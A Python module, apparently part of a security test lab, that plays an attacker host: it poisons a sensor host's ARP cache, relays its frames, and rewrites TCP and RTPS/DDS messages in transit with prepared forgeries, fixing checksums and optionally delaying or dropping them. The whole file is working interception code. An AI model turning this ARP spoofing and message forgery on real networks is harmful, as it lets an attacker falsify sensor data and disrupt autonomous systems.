"""The lab's attacker as a host in the middle: it poisons the sensor host's ARP cache and relays frames.

It keeps every length, sequence number and address but the MAC. The lab hands it each message with its
forgery beforehand, so it can swap bytes in passing, even where a message spans many packets.
"""

import asyncio
import socket
import struct
from collections import deque

from tests.lab.network import Network

_IP, _ARP = 0x0800, 0x0806
_TCP, _UDP = 6, 17
_DATA, _DATA_FRAG = 0x15, 0x16
# A message is known by its stamp and frame. The first four bytes are a counter, or may be rewritten by DDS.
_MARK = slice(4, 32)
_REMEMBERED = 40  # messages


class Middle:
    def __init__(self, network: Network):
        self._network = network
        self._socket = network.attacker.socket(socket.AF_PACKET, socket.SOCK_RAW, socket.htons(_IP))
        self._socket.setsockopt(socket.SOL_SOCKET, 33, 1 << 23)  # SO_RCVBUFFORCE: clouds come in bursts
        self._socket.bind(("eth0", _IP))
        self._onward = _mac(network.autonomy) + _mac(network.attacker)
        self._forgeries = deque(maxlen=_REMEMBERED)
        self._connections, self._fragments, self._samples = {}, {}, {}
        self._held = deque()
        self.delay, self.dropping = 0.0, False  # for the packets of the expected messages

    def expect(self, true: bytes, forged: bytes):
        self._forgeries.appendleft((true[_MARK], forged[_MARK.start :]))
        self._announce(self._network.attacker)  # the autonomy host's own ARP probes undo the poison

    async def intercept(self):
        """Until cancelled."""
        loop = asyncio.get_running_loop()
        loop.add_reader(self._socket, self._relay)
        try:
            await asyncio.Future()
        finally:
            while self._held:
                self._release()
            self._announce(self._network.autonomy)

    def _announce(self, owner):
        """Tell the sensor host where the autonomy host is. A request overwrites; a reply keeps it fresh."""
        sensor, autonomy = self._network.sensor, self._network.autonomy
        ends = (
            _mac(owner) + socket.inet_aton(autonomy.address) + _mac(sensor) + socket.inet_aton(sensor.address)
        )
        for operation in (1, 2):
            head = struct.pack("!HHHBBH", _ARP, 1, _IP, 6, 4, operation)
            self._socket.send(_mac(sensor) + _mac(self._network.attacker) + head + ends)

    def _relay(self):
        while True:
            try:
                frame, (_, _, kind, *_) = self._socket.recvfrom(2048)
            except BlockingIOError:
                return
            if kind == socket.PACKET_HOST and (frames := self._gather(frame)):
                self._forward(frames)

    def _gather(self, frame):
        """All the fragments of a datagram, once its last has come."""
        identity, placing = struct.unpack_from("!HH", frame, 18)
        self._fragments.setdefault(identity, []).append(frame)
        return None if placing & 0x2000 else self._fragments.pop(identity)

    def _forward(self, frames):
        packet = bytearray().join(frame[34:] for frame in frames)
        protocol = frames[0][23]
        rewrite = {_TCP: self._rewrite_tcp, _UDP: self._rewrite_rtps}.get(protocol)
        targeted = rewrite and rewrite(packet)
        if targeted:
            _mend_checksum(packet, protocol, frames[0][26:34])
        outgoing, at = [], 0
        for frame in frames:
            outgoing.append(self._onward + frame[12:34] + packet[at : (at := at + len(frame) - 34)])
        if targeted and self.delay:
            self._held.append(outgoing)
            asyncio.get_running_loop().call_later(self.delay, self._release)
        elif not (targeted and self.dropping):
            self._send(outgoing)

    def _release(self):
        if self._held:
            self._send(self._held.popleft())

    def _send(self, frames):
        for frame in frames:
            self._socket.send(frame)

    def _find(self, data, start, end):
        for mark, forged in self._forgeries:
            if (at := data.find(mark, start, end)) >= 0:
                yield at, forged

    def _rewrite_tcp(self, segment):
        ports, sequence = struct.unpack_from("!II", segment)
        body = (segment[12] >> 4) * 4
        tail, patches = self._connections.get(ports, (b"", {}))
        joined = tail + segment[body:]  # a mark may lie across two segments
        for at, forged in self._find(joined, 0, len(joined)):
            _remember(patches, (sequence + at - len(tail)) % 2**32, forged)
        self._connections[ports] = joined[_MARK.start - _MARK.stop + 1 :], patches
        for start, forged in patches.items():
            _overlay(segment, body, len(segment), forged, (sequence - start + 2**31) % 2**32 - 2**31)
        return bool(patches)

    def _rewrite_rtps(self, datagram):
        targeted, at = False, 28
        while datagram[8:12] == b"RTPS" and at + 4 <= len(datagram):
            kind, _, length = struct.unpack_from("<BBH", datagram, at)
            end = at + 4 + length if length else len(datagram)
            if kind == _DATA:
                for start, forged in self._find(datagram, at, end):
                    targeted = _overlay(datagram, start, end, forged, 0)
            elif kind == _DATA_FRAG:
                sample = bytes(datagram[12:28] + datagram[at + 12 : at + 24])  # writer and number
                first, _, size = struct.unpack_from("<IHH", datagram, at + 24)
                for _, forged in self._find(datagram, at, at + 80) if first == 1 else ():
                    _remember(self._samples, sample, forged)
                if sample in self._samples:
                    offset = (first - 1) * size - _MARK.start
                    targeted = _overlay(datagram, at + 36, end, self._samples[sample], offset)
            at = end
        return targeted


def _overlay(packet, start, end, forged, offset):
    """packet[start:end] carries a message from `offset` on. Puts the forgery's bytes where they overlap."""
    first, last = max(offset, 0), min(offset + end - start, len(forged))
    if first < last:
        packet[start + first - offset : start + last - offset] = forged[first:last]
    return first < last


def _remember(table, key, value):
    table[key] = value
    if len(table) > _REMEMBERED:
        del table[next(iter(table))]


def _mend_checksum(packet, protocol, addresses):
    at = 16 if protocol == _TCP else 6
    packet[at : at + 2] = b"\0\0"
    words = addresses + struct.pack("!HH", protocol, len(packet)) + packet + b"\0" * (len(packet) % 2)
    packet[at : at + 2] = (0xFFFF - int.from_bytes(words) % 0xFFFF).to_bytes(2)


def _mac(host):
    return bytes.fromhex(host.mac.replace(":", ""))
